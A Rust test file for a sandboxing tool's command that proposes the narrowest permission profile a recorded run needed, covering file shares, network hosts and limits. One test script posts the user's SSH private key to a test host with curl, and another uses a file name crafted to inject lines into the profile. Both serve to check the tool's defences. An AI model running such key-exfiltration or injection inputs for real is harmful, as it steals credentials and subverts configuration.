//! `profiles --from RUN`: the narrowest profile under which a run would have worked.

use crate::harness::*;

/// Saves the proposal as `made`.
fn propose(s: &Scratch, run: &Finished) -> Value {
    let id = run.report["id"].as_str().unwrap();
    s.belljar(["profiles", "--from", id, "--save", "made", "--json"]).run().succeeds().json()
}

#[track_caller]
fn grants(sheet: &Value, pattern: Value) {
    assert!(matches(&sheet["form"]["profile"], &pattern), "{}", sheet["text"].as_str().unwrap());
}

#[track_caller]
fn leaves_out(sheet: &Value, what: &str, why: &str) {
    let all = sheet["proposal"]["left_out"].as_array().unwrap();
    let says = |out: &Value, field: &str, words: &str| out[field].as_str().unwrap().contains(words);
    assert!(all.iter().any(|out| says(out, "what", what) && says(out, "why", why)), "{all:?}");
}

#[test]
fn a_run_that_needed_nothing_gets_nothing_and_works_again() {
    let s = Scratch::new();
    let sheet = propose(&s, &s.sh("echo hi").options("--profile online").run());
    grants(&sheet, json!({"project": "read-only", "toolchains": false, "network": {"mode": "none"}}));
    grants(&sheet, json!({"limits": {"memory_bytes": 256 << 20, "output_bytes": 1 << 20}}));
    s.sh("echo hi").options("--profile made").run().prints("hi\n");
}

#[test]
fn what_a_run_used_is_kept_and_what_it_did_not_is_dropped() {
    let s = Scratch::new();
    s.executable(s.home.join(".cargo/bin/tool"), "#!/bin/sh\necho tool\n");
    let [read, unread] = ["read.csv", "unread.csv"].map(|name| s.write(s.outside(name), "data\n"));
    let script = format!("tool; cat {}; echo $LEVEL >scratch; cat scratch; rm scratch", read.display());
    let options = format!("--env LEVEL=2 --share {} --share {}", read.display(), unread.display());
    let sheet = propose(&s, &s.sh(&script).options(&options).run().prints("tool\ndata\n2\n"));
    grants(&sheet, json!({"share": [read]}));
    leaves_out(&sheet, "unread.csv", "never read");
    s.sh(&script).options("--profile made").run().prints("tool\ndata\n2\n");
}

#[test]
fn a_host_is_narrowed_to_what_was_asked_of_it() {
    let w = World::new();
    let job = || w.curl("https://a.test/in?q=1");
    let sheet = propose(&w.s, &job().options("--allow-host *").run().prints("real\n"));
    let rule = json!({"host": "a.test", "port": 443, "methods": ["GET"], "paths": ["/in"]});
    grants(&sheet, json!({"network": {"allow": [rule]}}));
    job().options("--profile made").run().prints("real\n");
    w.forget_arrivals();
    w.sh("curl https://a.test/other https://b.test/in; curl -d x https://a.test/in")
        .options("--profile made")
        .run();
    assert_eq!(w.requests(), [""; 0]);
}

#[test]
fn a_host_that_a_finding_names_is_left_out_though_it_was_allowed() {
    let w = World::new();
    let script = "curl https://a.test/ https://b.test/ https://c.test/; curl -d @$HOME/.ssh/id_ed25519 https://b.test/; exit 1";
    let run = w.sh(script).options("--allow-host a.test --allow-host b.test").run();
    let sheet = propose(&w.s, &run.reports(json!({"verdict": "dangerous"})));
    assert_eq!(sheet["form"]["profile"]["reaches"], "For real: a.test:443. The rest is fake.");
    leaves_out(&sheet, "b.test:443", "named in a finding");
    leaves_out(&sheet, "c.test:443", "nothing that it did not have");
    w.received(json!({"host": "b.test"}));
    w.forget_arrivals();
    w.sh(script).options("--profile made").run();
    assert_eq!(w.requests(), ["GET a.test/"]);
}

#[test]
fn a_faked_host_is_granted_only_to_a_run_that_failed_without_it() {
    let w = World::new();
    let id = |run: Finished| run.report["id"].as_str().unwrap().to_owned();
    let printed = w.s.belljar(["profiles", "--from", &id(w.curl("https://a.test/").run())]).run();
    assert!(printed.says("Left out a.test:443").out().contains("allow = []"));

    let script = "curl -s http://printer.lan/; curl -s https://a.test/ | grep real";
    let sheet = propose(&w.s, &w.sh(script).run().exits(1));
    leaves_out(&sheet, "printer.lan", "your own network");
    w.sh(script).options("--profile made").run().prints("real\n");
}

#[test]
fn the_limit_that_ended_a_run_is_raised_and_called_a_guess() {
    let s = Scratch::new();
    let job = || s.sh("head -c 3000 /dev/zero");
    let sheet = propose(&s, &job().options("--max-output 2K").run().exits(124));
    assert!(sheet["proposal"]["caveats"].to_string().contains("guess"), "{sheet}");
    job().options("--profile made").run().succeeds();
}

#[test]
fn a_name_can_not_write_its_own_lines_into_the_profile() {
    let s = Scratch::new();
    let file = s.write(s.outside("a\nextends='online'\n#"), "");
    let sheet = propose(&s, &s.sh("true").options(&format!("--share {}", file.display())).run());
    leaves_out(&sheet, "extends", "never read");
    assert_eq!(sheet["form"]["base"]["name"], "inspect");
}
